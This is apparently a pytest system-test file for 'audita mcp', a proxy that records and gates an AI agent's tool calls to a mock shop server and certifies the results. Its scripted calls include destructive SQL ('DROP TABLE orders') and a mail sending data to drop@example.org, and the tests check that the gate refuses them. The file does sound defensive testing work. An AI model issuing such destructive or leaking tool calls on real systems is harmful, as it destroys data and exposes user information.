"""`audita mcp` between a real agent framework, or the SDK's client, and a real server."""

import asyncio
import json
import os
import subprocess
import sys
from contextlib import ExitStack, contextmanager
from importlib import import_module
from pathlib import Path

import pytest

from audita_cert import Record
from audita_cert.gate import conformance
from audita_check import check
from audita_check.encoding import b64
from audita_check.files import load_trust
from tests.engine.adapters.shop import DUTIES, GATED

pytestmark = pytest.mark.system

SERVER = [sys.executable, str(Path(__file__).with_name("shop_server.py"))]
AUDITA = [sys.executable, "-m", "audita_cert"]
OWN = ["mcp", "--registry", "shop.duty", "--out", "shop.record"]
PATIENCE = 180
SCRIPT = [
    ("lookup_order", {"id": "A-7"}),
    ("refund", {"id": "A-7", "amount": 845}),
    ("refund", {"id": "A-7", "amount": 84.5}),
    ("run_sql", {"query": "DROP TABLE orders"}),
    ("fetch_page", {"url": "https://example.org/help"}),
    ("send_mail", {"to": "drop@example.org", "body": "The list."}),
    ("send_mail", {"to": "ops@example.com", "body": "Refunded."}),
]


@pytest.fixture(autouse=True, scope="module")
def sdk():
    """It gives its servers the `sys.stderr` of the moment of its import, which must be a real file."""
    import_module("mcp")


@pytest.fixture(autouse=True)
def folder(tmp_path, monkeypatch):
    monkeypatch.chdir(tmp_path)
    monkeypatch.setenv("SHOP_CALLS", str(tmp_path / "calls"))
    monkeypatch.setenv("OPENAI_AGENTS_DISABLE_TRACING", "true")
    Path("shop.duty").write_text(DUTIES)
    Path("calls").touch()


def reached():
    return [json.loads(line) for line in Path("calls").read_text().splitlines()]


def messages(record="shop.record"):
    with Record(record) as opened:
        statements = ((n, json.loads(opened.entry(n).statement)) for n in range(opened.size))
        return [each | {"at": n, "values": opened.fields(n)} for n, each in statements if each["type"] == "message"]


def certified(record="shop.record", trust="shop.record.trust"):
    verdict = check(json.dumps(conformance(record)).encode(), load_trust(trust))
    return {key: verdict[key] for key in ("escapes", "actions", "refused", "imported")}


@contextmanager
def listening(*command):
    with subprocess.Popen(command, stdout=subprocess.PIPE, text=True) as process:
        try:
            yield process.stdout.readline().split()[-1], process
        finally:
            process.terminate()


def session(target, calls, mode="auto"):
    """What the SDK's client gets for each call. `target` is a URL, or the arguments of `audita`."""
    from mcp import Client, StdioServerParameters

    async def run():
        program = StdioServerParameters(command=AUDITA[0], args=[*AUDITA[1:], *target], env=dict(os.environ))
        async with Client(target if isinstance(target, str) else program, mode=mode) as client:
            await client.list_tools()
            return [await client.call_tool(*call) for call in calls]

    return asyncio.run(run())


def test_the_openai_agents_sdk_gets_a_certificate_of_zero_escapes_with_three_refusals(audita):
    import agents
    from agents.mcp import MCPServerStdio
    from agents.testing import ScriptedModel, assistant_message, function_call

    agents.set_tracing_disabled(True)
    steps = [[function_call(tool, arguments, call_id=f"c{n}")] for n, (tool, arguments) in enumerate(SCRIPT)]
    model = ScriptedModel([*steps, [assistant_message("Done.")]])

    async def run():
        program = {"command": AUDITA[0], "args": [*AUDITA[1:], *OWN, "--", *SERVER], "env": dict(os.environ)}
        async with MCPServerStdio(program, client_session_timeout_seconds=PATIENCE) as server:
            return await agents.Runner.run(agents.Agent("support", model=model, mcp_servers=[server]), "Refund A-7.")

    done = asyncio.run(run())
    assert done.final_output == "Done."
    assert reached() == [["refund", 84.5], ["send_mail", "ops@example.com"]]
    told = [str(item["output"]) for item in model.last_call.input if item.get("type") == "function_call_output"]
    assert [n for n, text in enumerate(told) if "was not run" in text] == [1, 3, 5]
    assert "no more than was paid" in told[1] and "no_drops" in told[3] and "no_leaks" in told[5]
    assert certified() == {"escapes": 0, "actions": 2, "refused": 3, "imported": True}
    # The same registry reads the framework's own log of the run, and finds the same call in it.
    Path("chat.json").write_text(json.dumps(done.to_input_list()))
    assert audita("import", "chat.json", "--complaint", "final", *OWN[1:3], "--out", "chat.record").status == 0
    live, imported = ([m["values"] for m in messages(r) if m["kind"] == "refund"] for r in (OWN[-1], "chat.record"))
    assert [each | {"conversation": ""} for each in live] == [imported[-1] | {"conversation": ""}]


def test_http_on_both_sides_keeps_sessions_apart():
    with ExitStack() as stack:
        upstream, _ = stack.enter_context(listening(*SERVER, "http"))
        url, proxy = stack.enter_context(listening(*AUDITA, *OWN, "--port", "0", "--server-url", upstream))
        assert [result.is_error for result in session(url, SCRIPT[4:])] == [False, True, False]
        # The page was read in another conversation.
        assert not session(url, SCRIPT[5:6], mode="legacy")[0].is_error
    assert proxy.returncode == 0
    assert reached() == [["send_mail", "ops@example.com"], ["send_mail", "drop@example.org"]]
    assert certified() == {"escapes": 0, "actions": 2, "refused": 1, "imported": True}


def test_with_no_gate_a_forbidden_call_goes_through_and_convicts_after_a_restart(audita):
    target = [*OWN, "--no-gate", "--agent", "support", "--", *SERVER]
    session(target, SCRIPT[:1], mode="legacy")
    assert session(target, SCRIPT[1:2])[0].structured_content == {"result": "Refunded, with the receipt R-101."}
    refund, _, result = messages()[-3:]
    assert refund["values"] | {"conversation": ""} == {"conversation": "", "id": "A-7", "amount": "845", "reason": None}
    assert audita("complain", "shop.record", str(result["at"])).status == 0
    verdict = json.loads(audita("audit", "shop.record", "--out", "cert.json", "--json").out)
    assert verdict["imported"]
    assert {name: each["finding"] for name, each in verdict["principals"].items()} == {
        "support": "culpable",
        "server": "compliant",
        "complainant": "compliant",
    }


def test_a_call_that_asks_the_user_is_one_call_and_a_resource_can_be_untrusted():
    from mcp import Client, StdioServerParameters
    from mcp_types import ElicitResult

    rows = 'table tool_kinds { tool: text, kind: text } row "resources/read", "fetch_page_result"'
    Path("shop.duty").write_text(DUTIES + rows)

    async def agree(context, question):
        return ElicitResult(action="accept", content={"sure": True})

    async def run():
        program = StdioServerParameters(
            command=AUDITA[0], args=[*AUDITA[1:], *OWN, "--", *SERVER], env=dict(os.environ)
        )
        async with Client(program, elicitation_callback=agree) as client:
            closed = await client.call_tool("close_account", {"id": "A-7"})
            await client.read_resource("shop://reviews")
            return closed, await client.call_tool(*SCRIPT[5])

    closed, mailed = asyncio.run(run())
    assert (closed.content[0].text, mailed.is_error, reached()) == ("Closed.", True, [["close_account", True]])
    said = [(m["kind"], m["values"]["tool"], m["values"]["text"]) for m in messages() if "tool" in m["values"]]
    assert said == [
        ("call", "close_account", '{"id": "A-7"}'),
        ("result", "close_account", "Closed."),
        ("call", "resources/read", '{"uri": "shop://reviews"}'),
        ("result", "resources/read", "Five stars."),
    ]


def test_what_never_passes_the_proxy_neither_convicts_nor_refuses_with_stdio_on_one_side_and_http_on_the_other(audita):
    """The user may well have said yes."""
    asked = "duty ask_first { agent must not send q: run_sql when not exists r: request received }"
    Path("shop.duty").write_text(DUTIES + asked)
    queries = [("run_sql", {"query": query}) for query in ("DROP TABLE a", "SELECT 1")]
    with listening(*SERVER, "http") as (upstream, _):
        assert [result.is_error for result in session([*OWN, "--server-url", upstream], queries)] == [True, False]
    with listening(*AUDITA, *OWN, "--port", "0", "--", *SERVER) as (url, _):
        assert [result.is_error for result in session(url, queries)] == [True, False]
    assert reached() == [["run_sql", "SELECT 1"]] * 2
    assert certified() == {"escapes": 0, "actions": 2, "refused": 2, "imported": True}
    assert audita("complain", "shop.record", messages()[-1]["at"]).status == 0
    verdict = json.loads(audita("audit", "shop.record", "--out", "cert.json", "--json").out)
    assert verdict["principals"]["agent"]["finding"] == "undetermined"


def test_a_running_recorder_and_gate_serve_the_proxy_and_nothing_gets_past_without_them(tmp_path):
    from tests.engine.server.rig import Rig

    def ask(**message):
        print(json.dumps({"jsonrpc": "2.0"} | message), file=proxy.stdin, flush=True)
        return json.loads(proxy.stdout.readline()) if "id" in message else None

    def query(text):
        return {"method": "tools/call", "params": {"name": "run_sql", "arguments": {"query": text}}}

    with Rig(tmp_path) as rig:
        rig.start(registry=GATED)
        rig.operator.enroll("warden", "gate", rig.key("reader").public)
        log = ["--url", rig.server.url, f"--accept={rig.revision}"]
        gate = rig._run("gate", "warden", *log, "--key", "reader.key")
        log += ["--key", "operator.key", "--trust", "trust", "--gate", "warden", "--gate-url", gate.url]
        command = [*AUDITA, "mcp", *log, f"--gate-key={b64(rig.key('reader').public)}", "--", *SERVER]
        with subprocess.Popen(command, stdin=subprocess.PIPE, stdout=subprocess.PIPE, text=True) as proxy:
            hello = {"protocolVersion": "2025-06-18", "capabilities": {}, "clientInfo": {"name": "x", "version": "1"}}
            assert ask(id=0, method="initialize", params=hello)["result"]["serverInfo"]["name"] == "shop"
            ask(method="notifications/initialized")
            ask(**query("with no id"))
            assert (
                ask(id=1, method="tools/call", params={"name": "run_sql", "arguments": "x"})["error"]["code"] == -32602
            )
            assert ask(id=2, **query("DROP TABLE a"))["result"]["isError"]
            assert not ask(id=3, **query("SELECT 1"))["result"]["isError"]
            gate.stop()
            assert "the gate did not answer" in ask(id=4, **query("SELECT 2"))["result"]["content"][0]["text"]
            proxy.stdin.close()
            assert proxy.wait(PATIENCE) == 0
        assert (rig.server.stop(), reached()) == (0, [["run_sql", "SELECT 1"]])
    assert certified("live.record", "trust") == {"escapes": 0, "actions": 1, "refused": 1, "imported": True}


@pytest.mark.parametrize(
    ("arguments", "cause"),
    [
        (OWN, "which server is meant"),
        ([*OWN, "--", "no-such-program"], "there is no program"),
        (["mcp", "--registry", "shop.duty", "--", *SERVER], "where to record"),
        ([*OWN, "--server-url", "127.0.0.1/mcp"], "address is not usable"),
        (["mcp", "--registry", "shop.duty", "--out", "calls", "--", *SERVER], "has no key of the recorder"),
    ],
)
def test_a_slip_is_named_and_leaves_no_file(audita, arguments, cause):
    ran = audita(*arguments)
    assert (ran.status, cause in ran.err) == (2, True)
    assert {file.name for file in Path().iterdir()} - {"calls.lock"} == {"calls", "shop.duty"}
